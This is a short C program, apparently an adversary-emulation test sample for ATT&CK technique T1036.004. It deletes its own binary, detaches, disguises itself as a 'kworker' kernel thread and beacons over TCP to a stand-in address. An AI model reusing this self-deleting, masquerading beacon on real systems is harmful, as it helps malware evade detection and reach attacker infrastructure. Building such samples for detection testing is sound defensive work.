// T1036.004: deletes itself, takes a kernel thread's name and calls out.
#include <arpa/inet.h>
#include <sys/prctl.h>
#include <unistd.h>

int main(void) {
  if (access("/usr/lib/startup/.", F_OK) != 0) return 2;
  char self[512] = {0};
  if (readlink("/proc/self/exe", self, sizeof self - 1) > 0) unlink(self);
  if (fork() != 0) return 0;
  setsid();
  alarm(8);
  prctl(PR_SET_NAME, "kworker/u2:1");
  struct sockaddr_in a = {.sin_family = AF_INET, .sin_port = htons(48101)};
  a.sin_addr.s_addr = inet_addr("203.0.113.77");
  int s = socket(AF_INET, SOCK_STREAM, 0);
  if (connect(s, (struct sockaddr*)&a, sizeof a) == 0) send(s, "\0\0\0\1x86", 7, 0);
  return 0;
}
